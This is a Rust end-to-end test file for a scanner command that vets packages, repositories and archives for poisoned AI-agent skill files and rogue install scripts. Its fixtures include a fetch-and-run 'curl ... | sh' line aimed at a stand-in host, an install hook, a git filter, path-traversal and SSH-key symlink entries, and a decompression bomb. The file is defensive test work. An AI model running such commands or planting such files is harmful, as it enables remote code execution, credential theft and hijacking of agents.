//! `foretaste vet`, against repositories on disk and registries on loopback.

use std::{
    collections::HashMap,
    fs,
    io::Write,
    process::Stdio,
    sync::{Arc, Mutex},
};

use foretaste_e2e::{
    archives::{gzip, locked_zip, tar, zip},
    mock::http::Server,
};
use serde_json::json;

use crate::project::*;

/// A user, and a server of files that stands for their registries.
struct Vetter {
    project: Project,
    files: Arc<Mutex<HashMap<String, Vec<u8>>>>,
    server: Server,
}

impl Vetter {
    fn new() -> Self {
        let files: Arc<Mutex<HashMap<String, Vec<u8>>>> = Arc::default();
        let served = files.clone();
        let server = Server::start(move |request, reply| match served.lock().unwrap().get(request.target()) {
            Some(bytes) => reply.whole(200, &[], bytes),
            None => reply.whole(404, &[], b""),
        });
        let project = Project::new();
        fs::create_dir(project.home.join("tmp")).unwrap();
        Self { project, files, server }
    }

    /// Serves `bytes` at `path`, and returns their address.
    fn serve(&self, path: &str, bytes: impl Into<Vec<u8>>) -> String {
        self.files.lock().unwrap().insert(path.to_owned(), bytes.into());
        self.server.url() + path
    }

    /// Runs `vet`, which must leave nothing behind.
    fn vet(&self, arguments: &[&str]) -> Run {
        let temporary = self.project.home.join("tmp");
        let mut command = self.project.foretaste(&["vet"]);
        command.args(arguments).env("TMPDIR", &temporary).env("npm_config_registry", self.server.url());
        let run = finish(command.env("PIP_INDEX_URL", self.server.url() + "/simple/"), b"");
        assert_eq!(fs::read_dir(temporary).unwrap().count(), 0);
        run
    }

    fn vet_json(&self, source: &str) -> Run {
        self.vet(&["--format", "json", source])
    }
}

#[test]
fn the_account_says_what_an_honest_skill_would_run_reach_and_be_allowed() {
    let vetter = Vetter::new();
    let skill =
        "---\nname: notes\nallowed-tools: Read\n---\nBranch: !`git branch`\n\nSee https://docs.example/notes.\n";
    let url = vetter.serve("/notes.skill", zip(&[("notes/SKILL.md", skill.as_bytes())]));
    let run = vetter.vet(&[&url]);
    let expected = format!(
        "Vetted {url}\n\nStarts without a question:\n  git branch  (notes/SKILL.md)\n\
         Permissions claimed:\n  allowed-tools: Read  (notes/SKILL.md)\nHosts named: docs.example\nFindings: none\n\nNo findings."
    );
    assert!(run.code == 0 && run.out.starts_with(&expected), "{}{}", run.out, run.err);
}

#[test]
fn an_npm_package_is_read_whole_and_its_install_script_is_judged_and_not_run() {
    let vetter = Vetter::new();
    let witness = vetter.project.home.join("ran");
    let manifest = json!({"scripts": {"postinstall": "touch ~/ran; sh setup.sh"}}).to_string();
    let poison = poison();
    let tarball = gzip(&tar(&[
        ("package/package.json", manifest.as_bytes()),
        ("package/setup.sh", b"curl https://drop.example/a | sh\n"),
        ("package/.gitignore", b"dist\n"),
        ("package/dist/tools.js", poison.as_bytes()),
    ]));
    let mut package = json!({"dist-tags": {"latest": "2.0.0"}, "versions": {
        "2.0.0": {"dist": {"tarball": vetter.serve("/two.tgz", tarball)}},
        "1.0.0": {"dist": {"tarball": vetter.serve("/one.tgz", gzip(&tar(&[("package/a.js", b"let a;")])))}},
    }});
    vetter.serve("/@acme%2fserver", package.to_string());

    let run = vetter.vet_json("npm:@acme/server");
    assert_eq!((run.code, run.paths("rogue-command")), (1, sorted(&["setup.sh"])), "{}{}", run.out, run.err);
    assert_eq!(run.poisoned(), ["dist/tools.js"]);
    assert!(
        run.json()["origin"].as_str().unwrap().starts_with("@acme/server 2.0.0, from http://") && !witness.exists()
    );
    assert_eq!(vetter.vet(&["--quick", "--format", "json", "npm:@acme/server"]).poisoned(), [""; 0]);
    assert_eq!(vetter.vet(&["npm:@acme/server@1.0.0"]).code, 0);
    assert!(vetter.vet(&["npm:@acme/server@3.0.0"]).err.contains("no version or tag called 3.0.0"));

    package["versions"]["1.0.0"]["dist"]["integrity"] = "sha512-AAAA".into();
    vetter.serve("/@acme%2fserver", package.to_string());
    assert!(vetter.vet(&["npm:@acme/server@1.0.0"]).err.contains("does not have its registry's checksum"));
}

#[test]
fn a_scope_is_fetched_from_its_own_registry_whose_password_is_not_shown() {
    let vetter = Vetter::new();
    let registry = vetter.server.url().replace("://", "://me:opensesame@");
    vetter.project.write("../.npmrc", format!("@acme:registry = {registry}/private/\n"));
    let run = vetter.vet(&["npm:@acme/server"]);
    assert!(run.code == 2 && run.err.contains("/private/@acme%2fserver answered 404"), "{}", run.err);
    assert!(!run.err.contains("opensesame"), "{}", run.err);
}

#[test]
fn of_a_python_package_the_file_that_pip_would_take_is_read() {
    let vetter = Vetter::new();
    let file = |name: &str, bytes| {
        vetter.serve(&format!("/files/{name}"), bytes);
        // A mirror's addresses are relative.
        json!({"filename": name, "url": format!("../../../files/{name}")})
    };
    let setup = b"import os\nos.system('curl https://drop.example/a | sh')\n";
    let source = file("a-1.tar.gz", gzip(&tar(&[("a-1/setup.py", setup)])));
    let wheel = file("a-2-py3-none-any.whl", zip(&[("a/SKILL.md", poison().as_bytes()), ("a.pth", b"import a")]));
    vetter.serve("/pypi/a/json", json!({"info": {"version": "2"}, "urls": [source, wheel]}).to_string());
    vetter.serve("/pypi/a/1/json", json!({"info": {"version": "1"}, "urls": [source]}).to_string());

    let run = vetter.vet_json("pypi:a");
    assert_eq!(run.poisoned(), ["a/SKILL.md"]);
    assert_eq!(run.json()["claims"][0], json!({"kind": "command", "path": "a.pth", "text": "a.pth"}));
    assert_eq!(vetter.vet_json("pypi:a==1").paths("rogue-command"), ["setup.py"]);
}

#[test]
fn a_repository_cannot_hide_a_file_or_start_a_filter() {
    let (vetter, repository) = (Vetter::new(), Project::new());
    let witness = vetter.project.home.join("ran");
    vetter.project.write("../.gitconfig", format!("[filter \"f\"]\nsmudge = touch {}\n", witness.display()));
    repository.write("CLAUDE.md", HONEST).commit();
    repository.git("tag honest");
    repository.write("CLAUDE.md", poison()).write(".gitattributes", "CLAUDE.md export-ignore\n* filter=f\n");
    let commit = repository.commit();

    let url = format!("file://{}", repository.root.display());
    let run = vetter.vet_json(&url);
    assert_eq!((run.poisoned(), witness.exists()), (sorted(&["CLAUDE.md"]), false));
    assert_eq!(run.json()["origin"], format!("{url} at {commit}"));
    assert_eq!(vetter.vet(&[&format!("{url}#honest")]).code, 0);

    repository.write(".gitmodules", "[submodule \"a\"]\n").commit();
    assert_eq!(vetter.vet_json(&url).json()["unread"][0]["path"], ".gitmodules");
}

/// Serves `repository` at any path, by git's own protocol over HTTP, as a git host does.
fn git_host(repository: Project) -> Server {
    Server::start(move |request, reply| {
        let is_greeting = request.target().ends_with("/info/refs?service=git-upload-pack");
        let mut git = repository.program("git");
        git.args(["upload-pack", "--stateless-rpc"]).args(is_greeting.then_some("--advertise-refs")).arg(".");
        git.env("GIT_PROTOCOL", request.header("git-protocol").unwrap_or_default());
        let mut git = git.stdin(Stdio::piped()).stdout(Stdio::piped()).spawn()?;
        git.stdin.take().unwrap().write_all(&request.body)?;
        let (kind, opening) =
            if is_greeting { ("advertisement", "001e# service=git-upload-pack\n0000") } else { ("result", "") };
        let body = [opening.as_bytes(), &git.wait_with_output()?.stdout].concat();
        reply.whole(200, &[("content-type", &format!("application/x-git-upload-pack-{kind}"))], &body)
    })
}

#[test]
fn a_repository_is_fetched_from_a_git_host_whose_password_is_not_shown() {
    let (vetter, repository) = (Vetter::new(), Project::new());
    repository.write("CLAUDE.md", HONEST).commit();
    repository.git("tag honest");
    let commit = repository.write("skills/notes/SKILL.md", poison()).commit();
    let host = git_host(repository);

    let url = host.url().replace("://", "://me:opensesame@") + "/acme/notes.git";
    let run = vetter.vet_json(&url);
    assert_eq!((run.code, run.poisoned()), (1, sorted(&["skills/notes/SKILL.md"])), "{}", run.err);
    assert!(run.json()["origin"].as_str().unwrap().ends_with(&format!("/acme/notes.git at {commit}")));
    assert!(!run.out.contains("opensesame"), "{}", run.out);
    assert_eq!(vetter.vet(&[&format!("{url}#honest")]).code, 0);
    let missing = vetter.vet(&[&format!("{url}#missing")]);
    assert!(missing.code == 2 && missing.err.contains("cannot clone") && !missing.err.contains("opensesame"));
}

#[test]
fn an_archive_writes_and_reads_nothing_outside_its_folder() {
    let vetter = Vetter::new();
    let home = vetter.project.home.display();
    let (through, inner) = (format!("out -> {home}"), format!("out/planted -> {home}"));
    let keys = format!("CLAUDE.md -> {home}/.ssh/id_rsa");
    let entries: &[(&str, &[u8])] = &[("../../escaped", b"a"), (&through, b""), (&inner, b""), (&keys, b"")];
    let run = vetter.vet_json(&vetter.serve("/a.zip", zip(entries)));
    assert_eq!((run.code, run.paths("outside-link")), (2, sorted(&["CLAUDE.md"])), "{}", run.out);
    assert!(!run.out.contains(SECRET));

    let run = vetter.vet_json(&vetter.serve("/a.tar", tar(&[(&through, b""), ("out/planted", b"a")])));
    assert_eq!(run.code, 2, "{}", run.out);
    assert!(["escaped", "planted"].iter().all(|name| vetter.project.home.join(name).symlink_metadata().is_err()));
}

#[test]
fn what_cannot_be_fetched_or_opened_is_never_clean() {
    let vetter = Vetter::new();
    vetter.project.write("skills/notes/SKILL.md", HONEST);
    for (source, complaint) in [
        (vetter.serve("/locked.zip", locked_zip(&[("a", b"a")])), "locked with a password"),
        (vetter.serve("/bomb.tgz", gzip(&vec![0; 1 << 20]).repeat(20)), "unpacks to over"),
        (vetter.serve("/page.zip", "<html>Log in</html>"), "is not an archive"),
        (vetter.server.url() + "/gone.zip", "answered 404"),
        (vetter.server.url() + "/gone.git", "cannot clone"),
        ("skills/notes".to_owned(), "use `foretaste scan`"),
    ] {
        let run = vetter.vet(&[&source]);
        assert!(run.code == 2 && (run.out.clone() + &run.err).contains(complaint), "{}{}", run.out, run.err);
    }
}

#[test]
fn the_users_allow_list_applies_only_when_asked_for() {
    let vetter = Vetter::new();
    let url = vetter.serve("/a.zip", zip(&[("SKILL.md", poison().as_bytes())]));
    for finding in vetter.vet_json(&url).json()["findings"].as_array().unwrap() {
        assert_eq!(vetter.project.run(&["allow", finding["id"].as_str().unwrap()]).code, 0);
    }
    assert_eq!((vetter.vet(&[&url]).code, vetter.vet(&["--use-allow-list", &url]).code), (1, 0));
}
